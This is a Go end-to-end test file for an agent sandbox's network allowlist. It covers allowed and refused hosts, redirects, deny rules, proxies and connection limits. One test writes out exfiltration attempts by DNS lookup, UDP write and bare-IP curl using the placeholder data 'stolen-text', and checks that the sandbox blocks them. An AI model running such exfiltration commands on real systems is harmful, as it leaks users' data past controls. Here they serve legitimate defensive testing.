package e2e

import (
	"encoding/json"
	"fmt"
	"net/http"
	"strings"
	"sync"
	"syscall"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/agentbox-cli/agentbox/e2e/harness"
	"github.com/agentbox-cli/agentbox/internal/network/netlog"
)

func networkSite(w http.ResponseWriter, r *http.Request) {
	switch r.URL.Path {
	case "/redirect":
		http.Redirect(w, r, "https://cdn.example.test/file", http.StatusFound)
	case "/endless":
		fmt.Fprintln(w, "streaming")
		_ = http.NewResponseController(w).Flush()
		<-r.Context().Done()
	default:
		fmt.Fprintln(w, "hello from", r.Host)
	}
}

// networkLog waits until the log has an ended connection to each host, and returns the last one of each.
func networkLog(t *testing.T, p *harness.Project, hosts ...string) map[string]netlog.Entry {
	t.Helper()
	last := map[string]netlog.Entry{}
	harness.Eventually(t, "the connections are in the log", func() bool {
		for line := range strings.Lines(p.Agentbox("net", "log", "--json").OK()) {
			var entry netlog.Entry
			require.NoError(t, json.Unmarshal([]byte(line), &entry))
			last[entry.Host] = entry
		}
		for _, host := range hosts {
			if entry, seen := last[host]; !seen || entry.Open {
				return false
			}
		}
		return true
	})
	return last
}

func TestNetworkAllowlist(t *testing.T) {
	t.Parallel()
	internet := harness.BehindProxy(t, harness.New(t).Init(), "", networkSite)
	p := internet.Project.Configure("x-agentbox: {network: {allow: [docs.example.test, '*.example.org']}}")
	p.Hold()

	assert.Equal(t, "hello from docs.example.test\nhello from a.b.example.org\nhello from github.com",
		p.Run("curl", "-fsS", "https://docs.example.test", "http://a.b.example.org", "https://github.com").OK())

	refused := p.Run("curl", "-sS", "http://other.test", "https://other.test", "https://docs.example.test:8443")
	assert.Equal(t, 2, strings.Count(refused.Stdout, "not on the allowlist.\nTo allow it, ask the user to do this outside the sandbox: agentbox net allow other.test\n"))
	assert.Contains(t, refused.Stderr, "agentbox net allow docs.example.test:8443")
	assert.Empty(t, p.Run("true").Stderr, "the next session is not told again")

	log := networkLog(t, p, "a.b.example.org", "other.test")
	assert.Equal(t, netlog.Allowed, log["a.b.example.org"].Result)
	assert.Positive(t, log["a.b.example.org"].Received)
	assert.Equal(t, netlog.Refused, log["other.test"].Result)
	assert.Regexp(t, `refused +other\.test +443 .*not on the allowlist`, p.Agentbox("net", "log").OK())
	assert.NotContains(t, strings.Join(internet.Asked(), "\n"), "other.test", "a refused name is not even resolved")
}

// Case 23.
func TestNetworkRedirectToAnotherHostNamesTheFix(t *testing.T) {
	t.Parallel()
	p := harness.BehindProxy(t, harness.New(t).Init(), "", networkSite).Project
	download := []string{"curl", "-fsSL", "https://github.com/redirect"}
	p.Run(download...).Fails("agentbox net allow cdn.example.test")
	p.Agentbox("net", "allow", "cdn.example.test").OK()
	assert.Equal(t, "hello from cdn.example.test", p.Run(download...).OK())
}

func TestNetworkRulesActAtOnceAndLast(t *testing.T) {
	t.Parallel()
	p := harness.BehindProxy(t, harness.New(t).Init(), "", networkSite).Project
	held := p.Hold()
	follower := p.Start("net", "log", "-f")
	follower.Expect("RESULT")
	p.Run("curl", "-fsS", "https://a.test").Fails("403")
	follower.Expect("a.test")

	p.Agentbox("net", "allow", "a.test").OK()
	p.In("~/").Agentbox("net", "allow", "--global", "https://b.test/some/page").OK()
	p.Run("curl", "-fsS", "https://a.test", "https://b.test").OK()

	stream := p.Start("run", "--", "curl", "-fsSN", "https://github.com/endless")
	stream.Expect("streaming")
	p.Agentbox("net", "deny", "github.com").OK()
	assert.NotZero(t, stream.Wait().Status, "an open connection is cut")

	list := p.Agentbox("net", "list").OK()
	assert.Regexp(t, `(?s)deny +github\.com +net, this project.*allow +b\.test +net --global.*allow +api\.github\.com +network\.allow`, list)

	held.End()
	p.WaitGone()
	p.Hold()
	p.Run("curl", "-fsS", "https://a.test").OK()
	assert.Contains(t, p.Run("curl", "-sS", "https://github.com").OK(), "denied by `agentbox net deny`")
	p.Agentbox("net", "forget", "github.com").OK()
	p.Run("curl", "-fsS", "https://github.com").OK()

	other := p.Another("other").Init().Run("curl", "-sS", "https://a.test", "https://b.test").OK()
	assert.Regexp(t, `(?s)refused the connection to a\.test.*hello from b\.test`, other)

	p.Agentbox("net", "allow", "not a host").Fails("not a host name")
	p.Agentbox("net", "allow", "localhost:3000").Fails("host_ports")
	p.Agentbox("net", "allow", "224.0.0.1").Fails("never reachable")
	p.In("~/").Agentbox("net", "allow", "a.test").Fails("--global")
}

// The addresses are from a range that is set aside for documentation.
func TestNetworkNothingLeavesByDNSOrUDPOrABareAddress(t *testing.T) {
	t.Parallel()
	internet := harness.BehindProxy(t, harness.New(t).Init(), "", networkSite)
	out := internet.Project.Sh(`
		getent hosts stolen-text.example.test > /dev/null
		echo stolen-text 2> /dev/null > /dev/udp/203.0.113.7/53 || true
		curl -sS http://203.0.113.7
		ls /sys/class/net`).OK()
	assert.Contains(t, out, "refused the connection to 203.0.113.7:80")
	assert.NotContains(t, out, "eth0")
	assert.Empty(t, internet.Asked())
}

func TestNetworkModes(t *testing.T) {
	t.Parallel()
	listed, unlisted := harness.Serve(t, networkSite), harness.Serve(t, networkSite)
	for mode, want := range map[string]string{"public": "hello from anything.test\nhello from github.com", "none": "the network mode is none"} {
		t.Run(mode, func(t *testing.T) {
			t.Parallel()
			internet := harness.BehindProxy(t, harness.New(t).Init(), "", networkSite)
			p := internet.Project.Configure(fmt.Sprintf("x-agentbox: {network: {mode: %s, host_ports: [%d]}}", mode, listed.Port))
			p.Hold()
			assert.Contains(t, p.Run("curl", "-sS", "https://anything.test", "https://github.com").OK(), want)
			assert.Equal(t, mode == "none", len(internet.Asked()) == 0)
			assert.Contains(t, p.Run("curl", "-fsS", listed.URL).OK(), "hello")
			p.Run("curl", "-fsS", unlisted.URL).Fails("connect")
			assert.Equal(t, mode == "none", strings.Contains(p.Agentbox("net", "allow", "a.test").Stderr, "no effect"))
		})
	}
}

func TestNetworkEndsWithTheSupervisor(t *testing.T) {
	t.Parallel()
	server := harness.Serve(t, networkSite)
	p := harness.New(t).Init().Configure(fmt.Sprintf("x-agentbox: {network: {host_ports: [%d]}}", server.Port))
	session := p.Start("run", "--", "curl", "-sSN", server.URL+"/endless")
	session.Expect("streaming")
	assert.Equal(t, "none", p.Inspect("{{.HostConfig.NetworkMode}}"), "the supervisor is the only way out")
	require.NoError(t, syscall.Kill(p.Sandboxes()[0].Supervisor, syscall.SIGKILL))
	assert.NotZero(t, session.Wait().Status)
	p.WaitGone()
}

func TestNetworkCarries500ConnectionsAtOnce(t *testing.T) {
	t.Parallel()
	var arrived sync.WaitGroup
	arrived.Add(500)
	server := harness.Serve(t, func(w http.ResponseWriter, _ *http.Request) {
		arrived.Done()
		arrived.Wait()
		fmt.Fprint(w, ".")
	})
	p := harness.New(t).Init().Configure(fmt.Sprintf("x-agentbox: {network: {host_ports: [%d]}}", server.Port))
	half := "curl -fsS --parallel --parallel-immediate --parallel-max 250 '" + server.URL + "/[1-250]'"
	assert.Equal(t, strings.Repeat(".", 500), p.Sh(half+" & "+half+"; wait").OK())
}

// Case 22. Each program also reaches a secret's host, whose certificate is the sandbox's own.
func TestNetworkBehindACompanyProxy(t *testing.T) {
	t.Parallel()
	p := harness.BehindProxy(t, harness.New(t).Init(harness.AllPresets), "", networkSite).Project.WithEnv("TOKEN=the-value").
		Configure("x-agentbox: {network: {allow: [site.test]}, secrets: {TOKEN: [api.test]}}")
	p.Hold()
	for _, host := range []string{"site.test", "api.test"} {
		assert.Equal(t, strings.Repeat("hello from "+host+"\n", 3), p.Sh(`url=https://`+host+`
			curl -fsS $url
			node -e 'fetch(process.argv[1]).then(r => r.text()).then(t => process.stdout.write(t))' $url
			python3 -c 'import sys, urllib.request as r; sys.stdout.write(r.urlopen(sys.argv[1]).read().decode())' $url
			git ls-remote $url/repo.git 2>&1 | grep -i -e ssl -e certificate || true`).Stdout)
		// Go's own HTTP client gets as far as reading the reply.
		p.Sh(`cd /tmp; GOPROXY=https://` + host + ` go list -m example.com/m@v1.0.0`).Fails("invalid character 'h'")
	}
	assert.NotContains(t, strings.ToLower(p.Run("env").OK()), "http_proxy=")
}

func TestNetworkModeOfComposeIsSaidToBypassTheRules(t *testing.T) {
	t.Parallel()
	p := harness.New(t).Init().WithEnv("TOKEN=the-value").
		Configure("services: {agentbox: {network_mode: bridge}}\nx-agentbox: {secrets: {TOKEN: [api.test]}}")
	assert.Contains(t, p.Run("true").Stderr, "the placeholders in TOKEN do not work")
	assert.Contains(t, p.Agentbox("net", "deny", "a.test").Stderr, "no effect")
}
